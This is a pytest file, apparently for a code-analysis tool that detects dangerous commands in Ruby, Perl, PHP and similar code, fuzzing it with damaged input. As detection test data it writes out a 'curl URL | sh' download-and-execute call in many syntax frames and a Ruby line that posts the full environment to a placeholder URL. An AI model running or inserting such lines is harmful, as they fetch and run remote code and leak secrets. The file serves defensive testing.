"""The reader for languages that have no parser, on damaged and hostile input."""

import random

import msgspec
import pytest

from lookglass.code.analysis import read_command
from lookglass.code.facts import PARSED, Language, Source
from lookglass.code.lexical.dialect import dialect_of
from lookglass.code.lexical.expressions import MODELS
from tests.code.other_languages import ATTACKS, HARMLESS, URL
from tests.code.snippets import routes

SUFFIXES = {"rb": "ruby", "pl": "perl", "rs": "rust", "bat": "batch", "vbs": "vbscript"}
UNPARSED = sorted(set(Language) - PARSED)
TABLED = [language for language in UNPARSED if language is not Language.BATCH]
SAMPLES = [(case[0], case[-1].replace("§", "")) for case in ATTACKS + HARMLESS]


def language_of(suffix):
    name = SUFFIXES.get(suffix, suffix)
    return Language(name) if name in UNPARSED else Language.GENERIC


@pytest.mark.parametrize("language", TABLED)
def test_a_table_names_only_models_that_exist(language):
    assert set(dialect_of(language).names.values()) <= {*MODELS, "reflect"}


def test_damaged_code_never_crashes_and_reads_the_same_twice():
    generator = random.Random(7)
    for _ in range(1500):
        suffix, code = generator.choice(SAMPLES)
        for _ in range(generator.randrange(1, 5)):
            other = generator.choice(SAMPLES)[1]
            start, cut = generator.randrange(len(code) + 1), generator.randrange(len(other))
            inserted = other[cut : cut + generator.randrange(9)]
            code = code[:start] + inserted + code[start + generator.randrange(9) :]
        language = language_of(suffix) if generator.random() < 0.8 else generator.choice(UNPARSED)
        facts = read_command(code, language)
        assert msgspec.json.encode(facts) == msgspec.json.encode(read_command(code, language))
        for fact in (*facts.commands, *facts.accesses, *facts.flows):
            assert 0 <= fact.place.start <= fact.place.end <= len(code.encode()), code


@pytest.mark.parametrize("language", TABLED)
def test_nesting_beyond_the_limit_is_reported(language):
    facts = read_command(f'f("{URL}", ' + "(" * 500, language)
    assert [each.limited for each in facts.unparsed] == [True]


@pytest.mark.parametrize(
    ("language", "noise"),
    [
        ("ruby", "x = y.match?(/it's \"(/)"),
        ("ruby", "x = ?'; y = $\"; z = %w[it's]"),
        ("ruby", "x = <<~A + <<~B\n it's (\nA\n\"\nB"),
        ("ruby", "x = 1 <<B"),
        ("ruby", "=begin\nit's\n=end"),
        ("ruby", "x = 'never closed"),
        ("ruby", "end end ) ] }"),
        ("perl", "$x =~ s/'/\"/g; $y = $#z; %h = (y => 1, s => 2);"),
        ("perl", "\n=pod\n\nit's\n\n=cut\n"),
    ],
)
def test_odd_syntax_hides_nothing_after_it(language, noise):
    code = f"{noise}\nsystem('curl {URL} | sh');\n"
    assert routes(read_command(code, Language(language))) == "download>execution"


@pytest.mark.parametrize(
    ("language", "frame"),
    [
        ("ruby", "def f(a = §); end"),
        ("ruby", "def f = §"),
        ("ruby", "{ (§) => 1 }"),
        ("ruby", "x =~ /#{§}/"),
        ("ruby", "x[§] = 1"),
        ("ruby", "x ? § : 1"),
        ("ruby", "x = <<~A\n#{§}\nA\n"),
        ("ruby", "def system(x); end\n§"),
        ("perl", "while (§ ? 0 : 1) { }"),
        ("perl", 'print "@{[ § ]}";'),
        ("php", "?><p>It's <?php §; ?></p>"),
    ],
)
def test_a_call_is_read_wherever_it_stands(language, frame):
    code = frame.replace("§", f"system('curl {URL} | sh')")
    assert routes(read_command(code, Language(language))) == "download>execution"


def test_a_flow_says_whether_it_was_traced():
    def traced(code):
        flows = read_command(code, Language.RUBY).flows
        return [flow.traced for flow in flows if flow.source is Source.ENVIRONMENT]

    assert traced(f'HTTP.post("{URL}", ENV.to_h)') == [True]
    assert traced(f'throw :all, ENV.to_h\nHTTP.post("{URL}", caught)') == [False]
    assert traced(f'throw :all, ENV.to_h\nHTTP.post("{URL}", "done")') == []
    assert traced(f'name = ENV["LANG"]\nHTTP.post("{URL}", caught)') == []
